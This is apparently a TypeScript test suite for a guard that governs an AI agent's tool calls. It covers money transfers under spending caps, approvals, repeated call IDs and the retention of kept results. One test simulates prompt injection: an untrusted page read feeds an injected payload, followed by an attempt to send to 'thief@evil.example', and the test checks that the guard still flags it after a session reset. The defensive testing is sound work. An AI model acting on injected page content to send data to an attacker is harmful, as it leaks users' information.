import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { tables } from '../../../src/core/journal/table.js';
import { NotDispatched, Paused } from '../../../src/core/operation/errors.js';
import { mandateOf } from '../../../src/core/standing/chain.js';
import { castVote } from '../../../src/core/standing/votes.js';
import { approve } from '../../../src/services/approvals/sign.js';
import { erase } from '../../../src/services/retention/erase.js';
import { sweep } from '../../../src/services/retention/sweep.js';
import { statusOf } from '../../../src/services/status/status.js';
import { injection, setUp } from '../../defences/provenance/support.js';
import { refusal } from '../../support/home.js';
import { serve } from '../../support/server.js';
import { bank, codeOf, minute, toAlice, toMallory } from '../approvals/support.js';

const throwing = (error) => () => Promise.reject(error);

/** Each entry has a session object of its own, as a new process would. */
async function entering(where: 'here' | 'application' | 'agent', approval?: 'required') {
  const scratch = await bank({
    rule: { approval, args: { to: 'any', key: 'any' }, spend: { asset: 'USD', arg: 'amount' } },
    scope: { spend: [{ asset: 'USD', cap: 5000, rate_limit: { amount: 5000, per: '7d' } }] },
  });
  const guard = where === 'here' ? scratch.guard : await (await (await serve(scratch)).as('bank', where)).guard();
  const session = (id = 'task') => guard.session({ id });
  return {
    ...scratch,
    session,
    enter: (dispatch: any = scratch.dispatch, args: object = toAlice, options = {}) =>
      session().call({ tool: 'transfer', args }, dispatch, { callId: 'call_1', ...options }),
    sign: async (call) => approve(scratch.home, (await refusal(call)).approval!, scratch.principal),
    used: async () => (await statusOf(scratch.home, 'bank')).budgets[0]?.used,
  };
}

describe.each(['here', 'application', 'agent'] as const)('entering a call again (%s)', (where) => {
  test('gives its result, and neither runs it, charges it nor logs a refusal', async () => {
    const { enter, ran, used, session, dispatch, receipts } = await entering(where);
    expect([await enter(), await enter(), ran.length, await used()]).toEqual(['sent', 'sent', 1, '20']);
    expect((await receipts('bank')).filter(({ body }) => body.decision === 'deny')).toEqual([]);
    expect(await codeOf(enter(dispatch, toMallory))).toBe('duplicate_call');
    await session('other').call({ tool: 'transfer', args: toAlice }, dispatch, { callId: 'call_1' });
    expect(ran).toEqual([toAlice, toAlice]);
  });

  test('gives its error, or says that its outcome is unknown', async () => {
    const { enter, ran, session, dispatch } = await entering(where);
    await expect(enter(throwing(new Error('Timed out')))).rejects.toThrow('Timed out');
    await expect(enter()).rejects.toThrow('Timed out');
    await session().begin({ tool: 'transfer', args: toAlice }, { callId: 'killed' });
    const { reason } = await refusal(enter(dispatch, toAlice, { callId: 'killed' }));
    expect([reason, ran]).toEqual([expect.stringContaining('unknown'), []]);
  });

  test('keeps the arguments that a schema made the first time', async () => {
    const { enter, ran, sign, dispatch, session } = await entering(where, 'required');
    const options = { callId: 'call_1', written: toAlice };
    const keyed = (key) => enter(dispatch, { ...toAlice, key }, options);
    await sign(keyed('first'));
    const dry = await session().check({ tool: 'transfer', args: { ...toAlice, key: 'x' } }, { ...options, ask: true });
    expect([dry.code, await keyed('second'), await keyed('third')]).toEqual(['allowed', 'sent', 'sent']);
    expect(ran).toEqual([{ ...toAlice, key: 'first' }]);
  });
});

describe.each(['here', 'application'] as const)('a call that is freed (%s)', (where) => {
  test.each([
    [Paused, '20'],
    [NotDispatched, '0'],
  ])('by %o runs once on one approval and one charge', async (Stop, meanwhile) => {
    const { enter, ran, sign, used, verify } = await entering(where, 'required');
    await sign(enter());
    for (const _ of [1, 2]) await expect(enter(throwing(new Stop()))).rejects.toThrow(Stop);
    expect(await used()).toBe(meanwhile);
    expect([await enter(), await enter(), ran, await used()]).toEqual(['sent', 'sent', [toAlice], '20']);
    expect((await verify('bank')).ok).toBe(true);
  });

  test.each([
    [Paused, 25 * 60 * minute],
    [NotDispatched, 6 * minute],
  ])('by %o lends its approval to no other operation, and not for ever', async (Stop, late) => {
    const { enter, ran, sign, dispatch, clock } = await entering(where, 'required');
    await sign(enter());
    await enter(throwing(new Stop())).catch(() => {});
    expect(await codeOf(enter(dispatch, toMallory))).toBe('approval_required');
    clock.advance(late);
    expect([await codeOf(enter()), ran]).toEqual(['approval_required', []]);
  });
});

test('an untrusted result that is given again is remembered, though the session was reset', async () => {
  const { agent, cli } = await setUp();
  const { session, attempt } = agent({ id: 'task' });
  const read = () => session.call({ tool: 'read_page' }, () => injection, { callId: 'call_1' });
  const send = () => attempt('send', { to: 'thief@evil.example' });
  await read();
  await cli(['session', 'reset', '--id', 'task']);
  expect(await send()).toBe('ran');
  expect([await read(), await send()]).toMatchObject([injection, { decision: 'ask' }]);
});

test('an agent that claims a pause gets neither its money nor a second release', async () => {
  const { enter, sign, used } = await entering('agent', 'required');
  await sign(enter());
  await expect(enter(throwing(new Paused()))).rejects.toThrow(Paused);
  await sign(enter());
  expect([await enter(), await used()]).toEqual(['sent', '40']);
});

test.each<[string, (scratch) => unknown]>([
  ['a day has passed', ({ clock }) => clock.advance(24 * 60 * minute)],
  ['the log is erased', ({ home }) => erase(home, 'bank', { olderThan: 0 })],
  ['the mandate is frozen', ({ home, principal }) => castVote(home, 'bank', 'freeze', principal)],
])('a result is not given once %s, and the call still does not run', async (_, end) => {
  const scratch = await entering('here');
  await scratch.enter();
  await end(scratch);
  expect([await codeOf(scratch.enter()), scratch.ran.length]).toEqual(['duplicate_call', 1]);
});

test('a kept result cannot be read in the store, is bounded, and is cleared away once it lapses', async () => {
  const { enter, path, home, clock } = await entering('here');
  const kept = () => home.journal('bank').read(async (view) => (await view.list(tables.get('kept')!)).length);
  await enter(() => 'private-marker');
  const files = readdirSync(path).filter((name) => name.startsWith('mandate.db'));
  const stored = files.map((name) => readFileSync(join(path, name), 'latin1')).join();
  expect([stored.includes('alice'), stored.includes('private-marker'), await kept()]).toEqual([true, false, 1]);
  await enter(() => 'x'.repeat(2 ** 20), toAlice, { callId: 'large' });
  expect(await kept()).toBe(1);
  for (let hour = 0; hour < 48; hour += 12) {
    clock.advance(12 * 60 * minute);
    await sweep(home, await mandateOf(home, 'bank'), 0);
  }
  expect(await kept()).toBe(0);
});
